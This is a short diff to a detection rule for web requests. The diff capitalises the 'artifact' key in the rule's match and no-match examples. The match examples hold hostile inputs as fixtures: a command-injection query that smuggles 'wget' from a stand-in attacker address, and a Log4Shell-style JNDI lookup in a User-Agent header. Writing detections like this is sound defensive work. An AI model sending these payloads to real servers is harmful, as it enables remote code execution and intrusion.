@@ -22,13 +22,13 @@ level: low
 narrative: '{ClientAddress} sent code, and got status {Status}: {Decoded}.'
 examples:
   match:
-    - artifact: web_request
+    - Artifact: web_request
       ClientAddress: '203.0.113.9'
       Method: GET
       Stem: /ping
       Decoded: '/ping?h=1;wget http://203.0.113.9/a'
       Status: '404'
-    - artifact: web_request
+    - Artifact: web_request
       ClientAddress: '203.0.113.9'
       Method: GET
       Stem: '/'
@@ -36,7 +36,7 @@ examples:
       Status: '404'
       UserAgent: '${jndi:ldap://203.0.113.9/a}'
   no_match:
-    - artifact: web_request
+    - Artifact: web_request
       ClientAddress: '203.0.113.9'
       Method: GET
       Stem: /blog/curl tips
